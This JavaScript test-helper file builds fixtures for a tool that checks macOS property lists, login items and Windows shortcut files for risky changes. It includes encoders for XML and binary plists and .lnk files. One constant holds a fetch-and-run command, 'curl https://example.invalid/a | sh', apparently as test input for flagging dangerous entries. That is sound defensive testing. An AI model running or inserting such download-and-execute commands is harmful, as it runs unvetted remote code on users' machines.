// Builds the files that the tests of services and login items need: property lists and Windows shortcuts.
import { cpSync, existsSync } from "node:fs";
import { join } from "node:path";
import { FIXTURES } from "./scratch.ts";
import { world } from "./world.ts";

export const DOWNLOAD = "curl https://example.invalid/a | sh";

/** Like `worldFromFixture`, for a fixture that has only a home folder or only a project, and for any platform. */
export function worldFromPartialFixture(tool, options) {
  const box = world({}, options);
  for (const [folder, place] of Object.entries({ home: "~/", project: "." }))
    if (existsSync(join(FIXTURES, tool, folder)))
      cpSync(join(FIXTURES, tool, folder), box.place(place), { recursive: true });
  return box;
}

/** Accepts what is there, writes `edit`, and returns the highest risk of the changes. */
export async function rankEdit(box, edit) {
  await box.run("accept", "--deep");
  box.write(edit);
  const { changes } = await box.json("check");
  return ["high", "medium", "low"].find((level) => changes.some(({ risk }) => risk === level));
}

function toXmlValue(value) {
  if (typeof value === "boolean") return `<${value}/>`;
  if (typeof value === "number") return `<integer>${value}</integer>`;
  const toText = (text) => text.replaceAll("&", "&amp;").replaceAll("<", "&lt;");
  if (typeof value === "string") return `<string>${toText(value)}</string>`;
  if (Array.isArray(value)) return `<array>${value.map(toXmlValue).join("\n")}</array>`;
  const pairs = Object.entries(value).map(([key, child]) => `<key>${toText(key)}</key>${toXmlValue(child)}`);
  return `<dict>${pairs.join("\n")}</dict>`;
}

export const toXmlPlist = (value) => `<?xml version="1.0"?>\n<plist version="1.0">${toXmlValue(value)}</plist>\n`;

function toBigEndian(value, size) {
  return Buffer.from(value.toString(16).padStart(2 * size, "0"), "hex");
}

/** Joins encoded objects, which refer to each other with two bytes, into a binary list. The first is the top one. */
export function joinPlistObjects(objects) {
  let end = 8;
  const offsets = objects.map(({ length }) => {
    end += length;
    return toBigEndian(end - length, 4);
  });
  const trailer = [toBigEndian(0x0402, 8), ...[objects.length, 0, end].map((value) => toBigEndian(value, 8))];
  return Buffer.concat([Buffer.from("bplist00"), ...objects, ...offsets, ...trailer]);
}

export function toBinaryPlist(top) {
  const objects = [];
  const toMarker = (type, count) => Buffer.from(count < 15 ? [type + count] : [type + 15, 0x11, count >> 8, count]);
  const encode = (value) => {
    if (typeof value === "boolean") return [Buffer.of(value ? 9 : 8)];
    if (typeof value === "number") return [Buffer.of(0x12), toBigEndian(value, 4)];
    if (typeof value === "string")
      return /^[ -~]*$/.test(value)
        ? [toMarker(0x50, value.length), Buffer.from(value)]
        : [toMarker(0x60, value.length), Buffer.from(value, "utf16le").swap16()];
    if (Array.isArray(value)) return [toMarker(0xa0, value.length), ...value.map(add)];
    return [toMarker(0xd0, Object.keys(value).length), ...[...Object.keys(value), ...Object.values(value)].map(add)];
  };
  const add = (value) => {
    const index = objects.push(null) - 1;
    objects[index] = Buffer.concat(encode(value));
    return toBigEndian(index, 2);
  };
  add(top);
  return joinPlistObjects(objects);
}

const toWords = (...values) => Buffer.from(Uint16Array.from(values).buffer);
const toLongs = (...values) => Buffer.from(Uint32Array.from(values).buffer);
const toWide = (text) => Buffer.from(text, "utf16le");

/** Returns the shell items for a path: "This PC", the drive, and each name in its short and its long form. */
function toIdList(path) {
  const [drive, ...names] = path.split("\\");
  const toFileItem = (name) => [
    Buffer.concat([toWords(0x32), Buffer.alloc(10), Buffer.from("SHORT~1\0")]),
    Buffer.concat([toWords(0, 3), toLongs(0xbeef0004, 0, 0), toWords(20, 0), toWide(`${name}\0`), toWords(22)]),
  ];
  const items = [
    Buffer.from("1f50e04fd020ea3a6910a2d808002b30309d", "hex"),
    Buffer.from(`/${drive}\\\0`),
    ...names.map((name) => Buffer.concat(toFileItem(name))),
  ];
  const list = Buffer.concat([...items.flatMap((item) => [toWords(item.length + 2), item]), toWords(0)]);
  return Buffer.concat([toWords(list.length), list]);
}

function toLinkInfo(path) {
  const size = 28 + path.length + 2;
  return Buffer.concat([toLongs(size, 28, 1, 0, 28, 0, size - 1), Buffer.from(`${path}\0\0`)]);
}

function toEnvironmentBlock(path) {
  return Buffer.concat([toLongs(788, 0xa0000001), Buffer.alloc(260), toWide(path.padEnd(260, "\0"))]);
}

/** Builds a .lnk file. `itemPath`, `path` and `variablePath` are three of the places that can name its target. */
export function toShortcut({ itemPath, path, description, cwd, args, icon, variablePath, time = 0 }) {
  const toCounted = (text) => Buffer.concat([toWords(text.length), toWide(text)]);
  const parts = [
    [0x1, itemPath, toIdList],
    [0x2, path, toLinkInfo],
    [0x4, description, toCounted],
    [0x10, cwd, toCounted],
    [0x20, args, toCounted],
    [0x40, icon, toCounted],
    [0x200, variablePath, toEnvironmentBlock],
  ].filter(([, value]) => value !== undefined);
  return Buffer.concat([
    Buffer.from("4c0000000114020000000000c000000000000046", "hex"),
    toLongs(
      parts.reduce((flags, [flag]) => flags | flag, 0x80),
      0,
      time,
    ),
    Buffer.alloc(44),
    ...parts.map(([, value, encode]) => encode(value)),
    toLongs(0),
  ]);
}
